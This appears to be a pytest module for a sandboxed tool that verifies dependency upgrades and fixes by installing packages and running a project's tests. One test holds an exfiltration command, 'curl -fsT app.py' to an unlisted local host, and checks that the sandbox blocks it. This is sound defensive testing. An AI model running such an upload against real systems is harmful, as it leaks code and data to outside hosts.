"""The gate on real installs, of two releases of a tiny package."""

import socket
import threading

import pytest

from cypherfix_core.records.changes import Origin
from tests.codefix.gate.bench import APP, FIX, UNITTESTS, Bench, advisory, check
from tests.sandbox.listeners import listening

pytestmark = pytest.mark.usefixtures("_bubblewrap")

OLD, NEW, MISSING = "six==1.15.0\n", "six==1.16.0\n", "six==1.15.99\n"
PROJECT = {"app.py": APP, "test_app.py": UNITTESTS, "requirements.txt": OLD}
CLAIMS = [advisory("six", "1.15.0", "1.15.1")]


@pytest.fixture(scope="module")
def bench(tmp_path_factory):
    installs = tmp_path_factory.mktemp("installs")
    return lambda files, **options: Bench(PROJECT | files, installs=installs, **options)


def with_test(body):
    return {"test_app.py": f"{UNITTESTS}\n        def test_extra(self):\n            {body}\n"}


def upgrade(bench, text=NEW):
    return bench.judge({"requirements.txt": text}, CLAIMS, Origin.UPGRADE)


def test_upgrade_is_verified_on_a_read_only_install_although_there_is_a_venv(bench, bare_venv):
    test = """
            import os, six
            self.assertEqual(f"six=={six.__version__}\\n", open("requirements.txt").read())
            self.assertRaises(OSError, open, six.__file__, "a")
            self.assertFalse([name for name in os.environ if "PROXY" in name and name != "GOPROXY"])
    """
    verdict = upgrade(bench(with_test(test), venv=bare_venv))

    assert verdict.verified, verdict
    assert check(verdict, "tests") == "passed: unittest: 3 tests passed before and after"


@pytest.mark.parametrize(("python", "verified"), [("python", True), ("/usr/bin/python3", False)])
def test_upgrade_is_verified_only_by_the_python_that_has_it(bench, python, verified):
    verdict = upgrade(bench({}, test_command=f"{python} -m unittest"))

    assert (verdict.verified, "lacks the changed" in verdict.reason) == (verified, not verified)


def test_venv_serves_a_change_that_leaves_the_manifests_alone(tmp_path):
    verdict = Bench(PROJECT | {"requirements.txt": MISSING}, installs=tmp_path / "new").judge(FIX)

    assert check(verdict, "tests") == "passed: unittest: 2 tests passed before and after"
    assert not (tmp_path / "new").exists()


def test_install_that_only_the_change_breaks_fails_with_the_tools_output(bench):
    failure = upgrade(bench({}), MISSING).failure

    assert failure.detail.startswith("unittest: with the change, the PyPI install fails")
    assert "1.15.99" in failure.output


def test_install_that_fails_on_the_base_is_named_whether_or_not_the_suite_runs(bench):
    broken = {"requirements.txt": MISSING}
    runs = bench(broken, venv=None).judge(FIX)
    cannot = bench(broken | {"test_app.py": "import left_pad"}, venv=None).judge(FIX)

    assert runs.verified
    assert "on the base, the PyPI install fails" in check(runs, "tests")
    assert "cannot run on the base: the PyPI install fails" in check(cannot, "tests")


def test_upgrade_is_not_excused_by_a_base_that_had_no_install(bench):
    files = {"requirements.txt": MISSING, **with_test("import six; six.gone")}

    assert "the change may be what breaks test_app.Parse.test_extra" in upgrade(bench(files)).reason


@pytest.mark.parametrize(
    ("path", "before", "reason"),
    [
        ("requirements.txt", MISSING + "\n", "not on the changed packages, as the PyPI install"),
        ("docs/requirements.txt", OLD, "not on an install of docs/requirements.txt"),
        ("Gemfile.lock", OLD, "no manifest that CypherFix installs has changed"),
    ],
)
def test_upgrade_that_the_tests_did_not_run_on_is_skipped(bench, path, before, reason):
    verdict = bench({path: before}).judge({path: MISSING}, [], Origin.UPGRADE)

    assert check(verdict, "tests").startswith("skipped: the tests pass, but")
    assert reason in verdict.reason


def test_set_up_follows_the_install_in_every_checkout_and_alone_has_the_registries(bench):
    set_up = """
        python -c 'import six' && test "$HTTPS_PROXY" && cp app.py built.py && mkdir "$STORE/bin"
        ln -s /bin/true "$STORE/bin/tool"
    """
    test = """
            import os
            self.assertEqual(open("built.py").read(), open("app.py").read())
            self.assertEqual((os.system("tool"), os.getenv("HTTPS_PROXY")), (0, None))
    """
    verdict = bench(with_test(test), venv=None, setup_command=set_up).judge(FIX)

    assert check(verdict, "tests") == "passed: unittest: 3 tests passed before and after"


def test_set_up_that_only_the_change_breaks_fails_the_tests(bench):
    failure = bench({}, setup_command="! grep literal_eval app.py").judge(FIX).failure

    assert failure.detail.startswith("unittest: with the change, the set-up command failed")


@pytest.mark.usefixtures("public_loopback")
def test_set_up_cannot_send_the_checkout_to_a_host_that_is_no_registry(bench):
    with listening("127.0.0.4") as stranger:
        send = f"! grep literal_eval app.py || curl -fsT app.py http://{stranger.place}/"
        failure = bench({}, setup_command=send).judge(FIX).failure

    assert stranger.connections == 0
    assert f"refused {stranger.place}" in failure.detail
    assert "CYPHERFIX_ALLOWED_HOSTS" in failure.detail


def test_upgrade_is_not_verified_on_a_python_that_the_set_up_brought(bench):
    verdict = upgrade(bench({}, setup_command='python -m venv --without-pip "$STORE"'))

    assert "not on an install of requirements.txt" in verdict.reason


def test_tests_reach_the_listed_service_and_no_other(bench):
    with (
        socket.create_server(("127.0.0.1", 0)) as listed,
        socket.create_server(("127.0.0.1", 0)) as other,
    ):
        port, closed = listed.getsockname()[1], other.getsockname()[1]
        test = f"""
            from socket import create_connection as connect
            self.assertEqual(connect(("localhost", {port})).recv(2), b"hi")
            self.assertRaises(OSError, connect, ("localhost", {closed}))
        """

        def greet():
            for _ in ("base", "change"):
                with listed.accept()[0] as connection:
                    connection.sendall(b"hi")

        threading.Thread(target=greet, daemon=True).start()
        verdict = bench(with_test(test), services=(f"127.0.0.1:{port}",)).judge(FIX)

    assert check(verdict, "tests") == "passed: unittest: 3 tests passed before and after"
